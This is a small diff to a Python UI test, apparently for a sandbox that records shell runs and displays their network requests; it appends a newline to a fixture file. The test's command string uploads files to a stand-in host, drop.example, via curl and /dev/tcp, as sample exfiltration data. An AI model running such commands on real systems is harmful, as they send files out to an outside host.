@@ -114,7 +114,7 @@ def test_a_live_run_is_watched_as_it_grows_and_then_killed(cage, serve, page, ex
 
 def test_a_request_is_drawn_under_its_act_with_its_response(cage, serve, page, expect):
     commands = "curl -s -T big drop.example/up; bash -c 'cat odd >/dev/tcp/drop.example/80'"
-    world = online(cage, files={"big": MARKUP * 2000, "odd": MARKUP})
+    world = online(cage, files={"big": MARKUP * 2000, "odd": MARKUP + "\n"})
     cage.play(shell(commands), world=world)
     page.goto(serve().url)
     page.locator("tbody a").click()
